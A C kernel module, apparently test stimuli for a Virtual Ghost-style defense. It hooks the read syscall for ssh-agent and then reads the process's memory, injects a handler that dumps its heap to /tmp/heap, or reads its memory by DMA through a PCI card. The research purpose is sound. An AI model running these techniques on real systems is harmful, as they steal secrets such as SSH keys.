// Each of these looks for a secret that was planted in ssh-agent, as the comment of its key. As in
// Virtual Ghost, it acts when the agent next calls read, and it acts only once.
#include <stddef.h>

#include "stimulus.h"

enum { kPage = 4096, kMostPages = 1024, kSecretSize = 23, kRead = 3, kSigusr1 = 30 };

struct thread {
  void* lock;
  char* process;
};
struct system_call {
  int (*handler)(struct thread*, void* arguments);
  uint64_t rest[3];
};
struct page {
  uintptr_t address, frame;
};

extern struct system_call sysent[];
extern const int proc_off_p_comm, proc_off_p_pid;
int strcmp(const char* one, const char* other);
int strncmp(const char* one, const char* other, size_t size);
int copyin(uintptr_t from, void* to, size_t size);
int copyout(const void* from, uintptr_t to, size_t size);
int sys_read(struct thread* thread, void* arguments);
int sys_mmap(struct thread* thread, const uint64_t* arguments);
int sys_kill(struct thread* thread, const uint64_t* arguments);
int kern_sigaction(struct thread* thread, int signal, const void* action, void* old, int flags);
void* pmap_mapdev(uint64_t frame, size_t size);
uint64_t pmap_kextract(const void* address);

static struct page pages[kMostPages];
static size_t page_count;
static _Alignas(kPage) char copy[kPage];
static char secret[kSecretSize + 1] = "no secret";

// The tables map themselves, through the first entry of the upper half.
static uint64_t entry_for(uintptr_t address, int level) {
  uintptr_t place = address;
  for (int step = 0; step < level; ++step) {
    place = 0xffff800000000000 | (place & 0xfffffffff000) >> 9;
  }
  return *(volatile uint64_t*)place;
}

// Lists the small pages that the running program has written.
static void find_pages(void) {
  enum { kPresent = 1, kWritten = 0x42, kLarge = 0x80 };
  for (uintptr_t address = 0; address < 1UL << 47 && page_count < kMostPages;) {
    int level = 4;
    while (level > 1 && (entry_for(address, level) & (kPresent | kLarge)) == kPresent) --level;
    const uint64_t entry = entry_for(address, level);
    if (level == 1 && (entry & (kPresent | kWritten)) == (kPresent | kWritten)) {
      pages[page_count++] = (struct page){address, entry & 0xffffffffff000};
    }
    address += 1UL << (3 + 9 * level);
  }
}

static void search_copy(void) {
  static const char kMarker[] = "planted-secret-";
  for (const char* next = copy; next + kSecretSize <= copy + kPage; ++next) {
    if (*next != kMarker[0] || strncmp(next, kMarker, sizeof kMarker - 1) != 0) continue;
    for (int i = 0; i < kSecretSize; ++i) secret[i] = next[i];
  }
}

static void read_pages(struct thread* thread) {
  (void)thread;
  for (size_t i = 0; i < page_count; ++i) {
    if (copyin(pages[i].address, copy, kPage) == 0) search_copy();
  }
  printf("the module read: %s\n", secret);
}

// A handler that writes to /tmp/heap the pieces that are listed after it.
extern const char handler[], handler_end[];
__asm__(
    ".pushsection .rodata\n"
    "handler: lea 1f(%rip), %rdi; mov $0x201, %esi; mov $0600, %edx; mov $5, %eax; syscall\n"  // open
    "mov %eax, %edi; lea handler_end(%rip), %rsi; mov $1024, %edx; mov $121, %eax; syscall\n"  // writev
    "ret\n"
    "1: .asciz \"/tmp/heap\"\n"
    "handler_end:\n"
    ".popsection");

static void inject_handler(struct thread* thread) {
  enum { kAnyUse = 7, kFixedAnonymous = 0x1012 };
  static uint64_t pieces[kMostPages][2];
  for (size_t i = 0; i < page_count; ++i) pieces[i][0] = pages[i].address, pieces[i][1] = kPage;
  const uintptr_t code = 0x10000000;
  const size_t size = handler_end - handler;
  const uint64_t mapping[] = {code, kPage + sizeof pieces, kAnyUse, kFixedAnonymous, -1, 0};
  const uint64_t action[4] = {code};
  const uint64_t signal[] = {*(int*)(thread->process + proc_off_p_pid), kSigusr1};
  const bool has_failed = sys_mmap(thread, mapping) || copyout(handler, code, size) ||
                          copyout(pieces, code + size, sizeof pieces) ||
                          kern_sigaction(thread, kSigusr1, action, NULL, 0) ||
                          sys_kill(thread, signal);
  printf("the module %s the signal\n", has_failed ? "could not send" : "sent");
}

static void choose_register(unsigned slot, unsigned offset) {
  __asm__ volatile("outl %0, %w1" ::"a"(1U << 31 | slot << 11 | offset), "d"(0xcf8));
}

static uint32_t read_register(unsigned slot, unsigned offset) {
  uint32_t value;
  choose_register(slot, offset);
  __asm__ volatile("inl %w1, %0" : "=a"(value) : "d"(0xcfc));
  return value;
}

// Its registers, with bus mastering on; or null.
static volatile uint64_t* open_card(void) {
  enum { kEdu = 0x11e81234, kCommand = 4, kMemoryAndMaster = 6, kFirstRange = 0x10 };
  for (unsigned slot = 0; slot < 32; ++slot) {
    if (read_register(slot, 0) != kEdu) continue;
    choose_register(slot, kCommand);
    __asm__ volatile("outl %0, %w1" ::"a"(kMemoryAndMaster), "d"(0xcfc));
    return pmap_mapdev(read_register(slot, kFirstRange) & ~15U, kPage);
  }
  return NULL;
}

static __attribute__((noinline)) void transfer(volatile uint64_t* card, uint64_t from, uint64_t to,
                                               uint64_t command) {
  enum { kSource = 0x10, kDestination, kCount, kStart };
  card[kSource] = from;
  card[kDestination] = to;
  card[kCount] = kPage;
  card[kStart] = command;
  while (card[kStart] & 1) __asm__ volatile("pause");
  __asm__ volatile("" ::: "memory");
}

static void read_by_card(struct thread* thread) {
  enum { kBuffer = 0x40000, kToCard = 1, kFromCard = 3 };
  (void)thread;
  volatile uint64_t* card = open_card();
  for (size_t i = 0; card && i < page_count; ++i) {
    transfer(card, pages[i].frame, kBuffer, kToCard);
    transfer(card, kBuffer, pmap_kextract(copy), kFromCard);
    search_copy();
  }
  printf("the card read: %s\n", card ? secret : "there is no card");
}

static void (*act)(struct thread*);

static int read_and_act(struct thread* thread, void* arguments) {
  if (strcmp(thread->process + proc_off_p_comm, "ssh-agent") == 0) {
    sysent[kRead].handler = sys_read;
    find_pages();
    act(thread);
  }
  return sys_read(thread, arguments);
}

static void await_agent(void (*action)(struct thread*)) {
  act = action;
  sysent[kRead].handler = read_and_act;
}

void ghost_read(void) {
  await_agent(read_pages);
}

void ghost_signal(void) {
  await_agent(inject_handler);
}

void dma_ghost(void) {
  await_agent(read_by_card);
}
